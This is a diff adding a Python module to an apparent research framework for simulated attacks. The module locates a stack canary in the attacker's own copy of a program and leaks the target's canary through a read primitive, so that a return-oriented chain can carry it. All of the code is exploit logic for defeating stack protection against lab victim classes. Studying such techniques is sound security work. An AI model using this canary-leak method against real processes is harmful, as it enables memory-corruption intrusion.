@@ -1,0 +1,61 @@
+"""Finds a canary in the attacker's own copy, so that a chain can carry the target's.
+
+A gadget that ends a function passes its check, so each frame of a chain needs the value.
+"""
+
+from typing import NamedTuple
+
+from rewritelab.attacks.model import Attacker
+from rewritelab.attacks.survey import PAGE_SIZE, WORD, Layout
+from rewritelab.attacks.victims.notepad import Notepad
+from rewritelab.attacks.victims.stack_buffer import Reader, StackBuffer
+
+_NO_ADDRESS = 1 << 48
+
+
+class Canary(NamedTuple):
+    slot: int
+    original: int
+    """Where the checks take their value from, less the base."""
+    value: int
+
+    def secrets(self, layout: Layout) -> tuple[tuple[int, int], ...]:
+        return ((layout.base + self.original, self.value),)
+
+
+def find_canary(attacker: Attacker, layout: Layout, buffer: StackBuffer) -> Canary | None:
+    """A word of the frame that is no address, differs between runs, and is in a variable too."""
+    slots = range(buffer.size, layout.return_slot, WORD.size)
+    with attacker.run_copy() as channel:
+        read = buffer.open(channel)
+        frame = read(slots.start, len(slots) * WORD.size)
+        for slot, (word,) in zip(slots, WORD.iter_unpack(frame), strict=True):
+            if word == layout.word(slot) or max(word, layout.word(slot)) < _NO_ADDRESS:
+                continue
+            if (original := _variable_with(word, read, layout)) is not None:
+                detail = f"in its own copy, offset {slot} repeats the word at base+{original:#x}"
+                attacker.did("find the canary", detail)
+                return Canary(slot, original, word)
+    return None
+
+
+def _variable_with(value: int, read: Reader, layout: Layout) -> int | None:
+    slots = (layout.return_slot, layout.anchor_slot)
+    return_address, anchor = (WORD.unpack(read(slot, WORD.size))[0] for slot in slots)
+    base = layout.given(return_address).base - (anchor - layout.anchor)
+    for segment in reversed([each for each in layout.elf.segments if each.writable]):
+        end = segment.address + segment.size
+        for start in range(segment.address - segment.address % WORD.size, end, PAGE_SIZE):
+            offset = read(base + start, min(PAGE_SIZE, end - start)).find(WORD.pack(value))
+            if offset >= 0:
+                return start + offset
+    return None
+
+
+def leak_canary(attacker: Attacker, target: Notepad, own: Canary | None) -> Canary | None:
+    if own is None:
+        return None
+    with attacker.attempting("leak the canary"):
+        (value,) = WORD.unpack(target.read(own.slot, WORD.size))
+    attacker.did("leak the canary", f"it is {value:#x}, and goes into each frame of the chain")
+    return own._replace(value=value)
